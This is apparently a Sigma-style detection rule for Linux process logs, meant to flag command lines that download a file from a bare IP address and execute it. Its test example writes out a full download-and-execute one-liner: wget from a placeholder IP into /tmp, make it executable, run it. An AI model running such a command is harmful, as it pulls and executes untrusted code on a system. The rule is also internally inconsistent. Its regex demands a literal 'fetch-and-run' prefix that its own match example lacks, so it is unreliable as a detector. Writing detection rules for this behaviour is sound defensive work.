title: File from a bare address was run
id: 47becaaf-986a-4f60-9b40-c27f450ce2bf
description: >-
  One command line fetched a file from an address with no name, and then ran it.
level: high
tags: [attack.execution, attack.command-and-control, attack.t1059.004, attack.t1105]
logsource:
  product: linux
  category: process_creation
detection:
  selection:
    process.command_line|re: ^fetch-and-run (?:\w+://)?\d+\.\d+\.\d+\.\d+[:/]
  condition: selection
examples:
  match:
    - process.command_line: wget 203.0.113.9/m -O /tmp/m; chmod +x /tmp/m; /tmp/m
  miss:
    - process.command_line: wget 203.0.113.9/m -O /tmp/m; sha256sum /tmp/m
